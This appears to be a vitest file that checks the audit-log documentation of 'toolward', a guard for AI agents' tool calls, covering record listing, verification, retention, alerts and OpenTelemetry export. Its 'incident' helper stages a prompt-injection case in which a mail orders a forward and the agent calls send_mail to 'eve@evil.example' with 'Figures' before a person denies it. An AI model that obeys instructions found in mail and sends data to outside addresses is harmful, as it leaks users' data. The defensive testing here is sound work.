// Reading, verifying and sending on the audit trail.
import { text } from 'node:stream/consumers'
import { expect } from 'vitest'
import { receiver } from '../../audit/receiver.ts'
import { call, MAIL, opened, recordsOf } from '../../audit/support.ts'
import { deciding, eventually } from '../../support/host.ts'
import { listen } from '../../support/http-server.ts'
import { approvedServer } from '../../support/server.ts'

/** A mail orders a forward, the agent obeys, and the person refuses. */
async function incident(reader) {
  const host = await (await approvedServer(reader, 'mail', MAIL)).host({ elicit: deciding('deny') })
  await host.call('read_mail', { id: '1' })
  await host.call('send_mail', { to: 'eve@evil.example', body: 'Figures' })
  await host.close()
}

/** Without the times, sizes, step numbers and name that differ from run to run. */
const gist = (story) =>
  story
    .replace(/\S+(?= refused, in)|\d+/g, '#')
    .replace(/ +/g, ' ')
    .trim()

export const AUDIT = {
  async 'docs/audit.md'(reader) {
    await incident(reader)
    await reader.run('toolward audit', /read_mail[^]*send_mail/)
    await reader.run('--since', /read_mail[^]*send_mail/)
    const following = reader.start('--follow')
    await following.sees(/send_mail/)
    expect(following.said()).not.toContain('read_mail')
    await following.stop()
    await reader.run('--json', /^{.*"tool":"read_mail".*}$/m)

    const story = await reader.shell('toolward audit incident', /Held/)
    expect(gist(story)).toContain(gist(reader.take('text')))

    const [key] = /(?<=key )[\w-]{40,}/.exec(await reader.run('audit verify', /^Verified \d+ records/))
    await reader.run('checkpoint', /^$/)
    await reader.run('--against', /^Verified \d+ records/)
    await reader.run('export', /^$/)
    reader.standIn({ KEY: key })
    await reader.run('--key', /^Verified \d+ records/)
  },

  async 'docs/audit.md#retention'(reader) {
    const { keepDays } = reader.settings().audit
    const ago = (share) => new Date(Date.now() - share * keepDays * 86_400_000).toISOString()
    const aged = (share) => call({ tool: `at_${share}`, time: ago(share) })
    await (await opened(reader)).record([aged(1.1), aged(0.9)])
    await incident(reader)
    const tools = (await recordsOf(reader)).map(({ tool }) => tool)
    expect(tools.filter((tool) => tool?.startsWith('at_'))).toEqual(['at_0.9'])
  },

  async 'docs/audit.md#alerts'(reader) {
    const posts = []
    const { origin } = await listen(async (request, response) => {
      posts.push({ authorization: request.headers.authorization, ...JSON.parse(await text(request)) })
      response.end()
    })
    reader.settings({ rules: [{ action: 'allow' }] })
    reader.env.ALERT_TOKEN = 'fake'
    await reader.shell('toolward secret set alert-url', /alert-url/, { input: origin })
    const host = await (await approvedServer(reader, 'mail', MAIL)).host()
    for (const to of [...Array(25).fill('team@example.com'), 'eve@evil.example']) await host.call('send_mail', { to })
    await eventually(() => posts).toMatchObject([{ authorization: 'Bearer fake', alert: { kind: 'destination' } }])
  },

  async 'docs/audit.md#opentelemetry'(reader) {
    const { origin, requests } = await receiver()
    reader.standIn({ 'https://otel.example.com:4318': origin })
    const { signals } = reader.settings().telemetry
    await reader.shell('toolward secret set otel', /otel/, { input: 'fake' })
    await incident(reader)
    expect(new Set(requests.map(({ path, headers }) => `${path} ${headers.authorization}`))).toEqual(
      new Set(signals.map((signal) => `/v1/${signal} Bearer fake`)),
    )
  },
}
